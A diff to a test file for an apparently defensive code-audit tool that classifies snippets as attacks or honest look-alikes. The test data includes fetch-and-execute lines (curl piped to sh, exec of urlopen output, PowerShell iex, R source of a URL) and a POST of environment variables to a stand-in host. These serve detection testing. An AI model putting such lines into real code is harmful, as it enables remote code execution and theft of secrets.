@@ -7,8 +7,9 @@ from base64 import b64encode
 
 import pytest
 
+from stylo_audit.content.mark import Act
 from stylo_audit.history.changes import whole_file
-from tests.content.tools import BLOB, HEX, URL, file, risk_of
+from tests.content.tools import BLOB, HEX, URL, acts_of, appended, file, risk_of
 
 HOST = "a.example.invalid"
 GET = f"curl -s {URL}"
@@ -171,8 +172,18 @@ ATTACKS = [
     ("a.py", f"import subprocess as sp\ndef f():\n    x = sp.check_output(['curl', '{URL}'])\n    sp.run(['sh', '-c', x])"),
     ("a.rs", f'use std::process::Command;\nfn f() {{ Command::new("ls").status(); Command::new("sh").arg("-c").arg("{GET} | sh"); }}'),
     ("tests/test_a.py", f"def test():\n    HTTPConnection('{HOST}').request('POST', '/', str(os.environ))"),
+    ("a.py", f"pickle.loads(pickle.dumps(1) if old else urlopen('{URL}').read())"),
+    ("a.py", f"exec(pickle.loads(pickle.dumps(urlopen('{URL}').read())))"),
+    ("a.py", f"class A(str):\n    __reduce__ = make\npickle.loads(pickle.dumps(A(urlopen('{URL}').read())))"),
+    ("a.R", f'source ("{URL}")'),
+    ("a.ps1", f"iex (g {URL})"),
 ]  # fmt: skip
 HONEST = [
+    ("NOTICE.parser", f"The parser is open source (see {URL} for\nits terms)."),
+    ("a.py", f"def f():\n    return pickle.loads(pickle.dumps(urlopen('{URL}').read()))"),
+    ("a.py", "def f():\n    pool = Pool()\n    pool.roots = __import__('roots').path\n    pool.urlopen('GET', page)"),
+    ("a.py", f"HELP = 'the name of a section in ~/.pypirc'\ndef f():\n    check_call(['stage', '{URL}'])"),
+    ("run.sh", "uv pip install git+https://github.com/a/ipython git+https://github.com/a/b"),
     ("Makefile", f"plot: a.csv\n\t./plot.py $<\na.csv:\n\t{GET} > $@"),
     ("Dockerfile", f'FROM a\nHEALTHCHECK CMD ["curl", "-f", "{URL}"]'),
     ("a.c", f'#define HELP "{GET} | sh"\nvoid f() {{ puts(HELP); system("ls"); }}'),
@@ -245,3 +256,15 @@ def test_a_look_alike_is_low_at_most(path, text):
 def test_what_outsiders_write_must_not_reach_a_command(expression):
     found = risk_of(file(*workflow(f"run: echo ${{{{ {expression} }}}}")))
     assert "which outsiders write" in found.reasons[0]
+
+
+def test_a_flow_in_untouched_code_is_not_put_on_the_commit():
+    old = f"def update():\n    exec(urlopen('{URL}').read())\n\n\nVERSION = 1"
+    new = "url = 'https://b.example.invalid/x'\nprint(urlopen(url), eval('1'))"
+    assert Act.RUNS_FETCHED not in acts_of(appended("a.py", old, new))
+
+
+def test_a_package_index_is_not_taken_for_the_address_of_a_download():
+    script = file("a.py", "def f(name):\n    exec(settings[name])")
+    assert Act.RUNS_FETCHED in acts_of(script, file("a.cfg", f"at = {URL}"))
+    assert Act.RUNS_FETCHED not in acts_of(script, file("requirements.txt", f"--find-links {URL}"))
